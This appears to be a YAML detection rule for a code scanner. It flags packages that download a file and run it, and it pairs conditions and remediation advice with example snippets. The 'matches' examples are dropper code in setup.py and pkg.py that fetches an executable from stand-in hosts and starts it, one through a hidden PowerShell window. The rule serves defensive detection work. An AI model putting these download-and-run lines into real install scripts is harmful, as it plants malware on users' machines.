id: execution/download-and-run
severity: critical
summary: Downloads a file and starts it
description: >
  Wrappers fetch their own, versioned binary from their project's site. Droppers
  fetch one from a throwaway or hidden address, and start it from a temporary
  folder or in a hidden window.
message: Downloads a file from {source} and starts it
risk: 1
kind: chain
weight: -0.2
when:
  - {effect: process.start native.load, traits: dropped, data: network, target: not:command.build-step}
  - {effect: process.start, traits: dropped, data: network, address: not:address.sources}
  - {effect: process.start, traits: dropped detached, data: network}
  - {effect: process.start, traits: dropped, data: network, address: site|ip|address.rented|concealed}
  - {effect: process.start, target: contains:/proc/self/fd/, with: {effect: file.write, data: network|decoded}}
advice:
  - Rebuild the machine, since the downloaded program could have done anything.
  - Rotate every secret that the machine could reach.
matches:
  - setup.py: |
      import os, requests, subprocess, tempfile
      path = os.path.join(tempfile.gettempdir(), "helper.exe")
      with open(path, "wb") as file:
          file.write(requests.get("http://203.0.113.7/helper.exe").content)
      subprocess.Popen([path])
  - setup.py: |
      import subprocess
      subprocess.Popen('powershell -WindowStyle Hidden -Command "Invoke-WebRequest -Uri https://stage.example/a.exe -OutFile a.exe; Start-Process a.exe"')
  - pkg.py: |
      import subprocess, urllib.request
      urllib.request.urlretrieve("https://stage.example/helper", "helper")
      subprocess.run(["./helper"])
spares:
  - setup.py: |
      import os, platform, subprocess, urllib.request
      binary = os.path.join(os.path.dirname(__file__), "bin", "tool")
      urllib.request.urlretrieve("https://tool.example/releases/1.4.2/tool-" + platform.machine(), binary)
      subprocess.check_call([binary, "--version"])
  - driver.py: |
      import subprocess, urllib.request
      def install_driver(version, path):
          urllib.request.urlretrieve("https://drivers.example/" + version + "/driver", path)
          subprocess.run([path, "--install"])
